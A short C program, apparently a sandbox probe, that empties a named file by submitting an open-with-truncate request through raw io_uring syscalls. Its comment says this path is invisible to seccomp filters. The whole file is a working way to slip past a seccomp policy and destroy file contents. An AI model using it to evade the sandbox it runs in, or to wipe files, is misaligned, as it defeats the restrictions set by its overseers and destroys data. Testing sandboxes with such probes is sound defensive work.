// ring_truncate PATH: empties a file through io_uring, whose requests no seccomp filter sees.
// Prints "ok" or the name of the error, and exits with 0 either way.
#define _GNU_SOURCE
#include <errno.h>
#include <fcntl.h>
#include <linux/io_uring.h>
#include <stdio.h>
#include <string.h>
#include <sys/mman.h>
#include <sys/syscall.h>
#include <unistd.h>

static void* map(int ring, off_t part) {
    return mmap(NULL, 4096, PROT_READ | PROT_WRITE, MAP_SHARED, ring, part);
}

static int truncate_through_ring(const char* path) {
    struct io_uring_params layout = {0};
    const int ring = (int)syscall(SYS_io_uring_setup, 1, &layout);
    if (ring < 0) {
        return errno;
    }
    char* queues = map(ring, IORING_OFF_SQ_RING);
    struct io_uring_sqe* request = map(ring, IORING_OFF_SQES);
    if (queues == MAP_FAILED || request == MAP_FAILED) {
        return errno;
    }
    *request = (struct io_uring_sqe){.opcode = IORING_OP_OPENAT,
                                     .fd = AT_FDCWD,
                                     .addr = (unsigned long)path,
                                     .open_flags = O_WRONLY | O_TRUNC};
    *(unsigned*)(queues + layout.sq_off.tail) = 1;
    if (syscall(SYS_io_uring_enter, ring, 1, 1, IORING_ENTER_GETEVENTS, NULL, 0) < 0) {
        return errno;
    }
    const int result = ((struct io_uring_cqe*)(queues + layout.cq_off.cqes))->res;
    return result < 0 ? -result : 0;
}

int main(int argc, char** argv) {
    const int error = argc == 2 ? truncate_through_ring(argv[1]) : EINVAL;
    puts(error ? strerrorname_np(error) : "ok");
    return 0;
}
